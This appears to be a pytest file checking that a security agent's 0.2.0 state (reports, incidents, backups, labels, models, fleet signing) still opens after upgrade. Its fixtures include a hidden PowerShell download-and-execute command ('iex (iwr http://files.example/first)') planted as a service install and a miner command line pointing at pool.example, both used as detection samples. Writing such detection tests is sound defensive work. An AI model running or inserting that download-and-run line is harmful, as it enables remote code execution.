"""All that release 0.2.0 stored opens whole. `write_0_2_0.py` says what the archive holds."""

import json
import sqlite3
from contextlib import closing

import pytest

from agent.state import open_state
from agent.store import labels
from tests.support.released import host_of, listed, statuses, unpacked
from tests.support.running import command, json_lines, train, wait_for
from tests.support.stories import BEGAN, Story

SERVICES = "C:\\Windows\\System32\\services.exe"
HIDDEN = "cmd /c powershell -w hidden -c iex (iwr http://files.example/first)"


@pytest.fixture
def stored(tmp_path):
    return unpacked("0.2.0", tmp_path)


def services(host, *commands):
    story = Story(host, began=BEGAN + 99)
    for one in commands:
        story.act(story.running(SERVICES, 640), "service_install", "Inventory", one)
    return story.lines()


def without_new_fields(now, then):
    if isinstance(now, dict) and isinstance(then, dict):
        return {field: without_new_fields(now[field], then[field]) for field in then}
    if isinstance(now, list) and isinstance(then, list):
        return [without_new_fields(*pair) for pair in zip(now, then, strict=True)]
    return now


def test_a_report_is_found_by_all_that_it_held(stored):
    state, copy = (
        stored / "central/state",
        {"kind": "file", "value": "C:\\a.exe", "sha256": "ab" * 32, "md5": "c3" * 16},
    )
    with closing(sqlite3.connect(state / "state.db")) as old, old:
        miner = {"uid": "m", "pid": 8, "parent_pid": 4, "depth": 1, "role": "child", "image": "C:\\m.exe"}
        miner["command_line"] = "m.exe -o pool.example:3333"
        change = "json_insert(CAST(overview AS TEXT), '$.observables[#]', json(?), '$.processes[#]', json(?))"
        old.execute(f"UPDATE reports SET overview = CAST({change} AS BLOB)", [json.dumps(copy), json.dumps(miner)])
    for asked in (
        ("--observable", ".VQ7lock"),
        ("--number", "task-1"),
        ("--search", "T1486"),
        ("--since", "2024-06-10"),
    ):
        (report,) = listed(state, "reports", *asked)
    assert (report["md5"], report["severity"], report["source"][-12:]) == ("c3" * 16, "critical", "/report.json")
    assert listed(state, "reports", "--observable", "pool.example") == [report]
    assert listed(state, "reports", "show", "c3" * 16) == [report]


@pytest.mark.parametrize("from_backup", [False, True])
def test_everything_opens_whole_and_what_a_closed_incident_hid_comes_out(stored, from_backup):
    state, told = stored / "central/state", json.loads((stored / "told.json").read_text())
    if from_backup:
        command("restore", stored / "backup", "--state", state := stored / "restored")
    findings, incidents = listed(state, "alerts", "--all"), listed(state, "incidents", "--all")
    (hidden,) = (one for one in findings if one not in told["findings"])
    assert [one for one in findings if one is not hidden] == told["findings"]
    assert (host_of(hidden), hidden["unmapped"]["status"]) == ("desk-3", "new")
    assert "Defender" in hidden["message"]

    (opened,) = (one for one in incidents if one["id"] == hidden["metadata"]["correlation_uid"])
    lasting = told["incidents"][0].keys() - {"updated", "sequence"}
    assert [{name: one[name] for name in lasting} for one in incidents if one is not opened] == [
        {name: one[name] for name in lasting} for one in told["incidents"]
    ]
    assert (opened["status"], {one["host"]: one["repeats"] for one in incidents}["desk-6"]) == ("new", 5)
    if not from_backup:
        before = json_lines((unpacked("0.2.0", stored) / "central/state/incidents.jsonl").read_text())
        after = json_lines((state / "incidents.jsonl").read_text())
        assert [one["id"] for one in after[len(before) :]] == [opened["id"]]

    for name, call in (("queue", ("queue", "list")), ("reports", ("reports",)), ("suppressions", ("suppress", "list"))):
        now = listed(state, *call)
        assert without_new_fields(now, told[name]) == told[name]
    tuned = [one for one in told["models"] if one["source"] == "finetune"]
    now = [one for one in listed(state, "models", "list") if one["source"] == "finetune"]
    assert now == [one | {"forecast": None} for one in tuned] != []


def test_a_resolve_can_still_be_undone(stored):
    state = stored / "central/state"
    (resolved,) = listed(state, "incidents", "--all", "--host", "desk-1")
    command("queue", "undo", resolved["id"], "--state", state)
    assert [one["status"] for one in listed(state, "incidents", "--host", "desk-1")] == ["new"]


def test_a_label_file_and_a_model_are_taken_into_a_new_state(stored, tmp_path):
    (model,), state = (stored / "central/state/models").iterdir(), tmp_path / "state"
    assert "0 refused" in command("queue", "import", stored / "labels.csv", "--state", state).stderr
    assert {label.note for label in labels.in_force(open_state(state))} == {"", "rebuilt", "our sync job"}
    # The shipped model catches more than this one, so the gate may object.
    command("models", "install", model, "--force", "--state", state)
    (tmp_path / "a.jsonl").write_bytes(services("repeat", "cmd /c C:\\ops\\list.bat") + services("other", HIDDEN))
    (finding,) = listed(state, "replay", tmp_path / "a.jsonl")
    assert (host_of(finding), finding["unmapped"]["model_version"]) == ("other", model.name)
    tuned = train("finetune", "--state", state, "--detector", "intrusion", "--json")
    assert json.loads(tuned.stdout)["decision"] == "promoted"


def test_a_fleet_goes_on_and_a_members_later_act_is_a_new_finding_at_the_centre(stored, broker, new_agent, tmp_path):
    key = command("fleet", "keygen", tmp_path / "key").stdout.strip()
    broker.start()

    def upgraded(name, **fleet):
        agent = new_agent()
        agent.state, agent.inbox = stored / name / "state", stored / name / "inbox"
        agent.configure(name=name, broker=broker.url, fleet={"role": name, **fleet})
        return agent.start()

    def incident():
        return wait_for(lambda: listed(central.state, "incidents", "--host", "desk-8"))[0]

    central, member = (
        upgraded("central", signing_key_file=str(tmp_path / "key")),
        upgraded("member", trusted_keys=[key]),
    )
    wait_for(lambda: member.status["problems"] == [])
    with (member.inbox / "events.jsonl").open("ab", buffering=0) as log:
        log.write(services("desk-9", "cmd /c C:\\ops\\list.bat") + services("desk-8", HIDDEN))
        first = incident()
        assert statuses(member.findings) == {"desk-8": "new"}
        central.command("incidents", "close", first["id"], "malicious")
        log.write(services("desk-8", HIDDEN.replace("first", "second")))
    wait_for(lambda: sorted(one["unmapped"]["status"] for one in member.findings) == ["confirmed", "new"])
    (later,) = (one["finding_info"]["uid"] for one in member.findings if one["unmapped"]["status"] == "new")
    assert later not in first["findings"]
    wait_for(lambda: any(later in one["findings"] for one in listed(central.state, "incidents")))
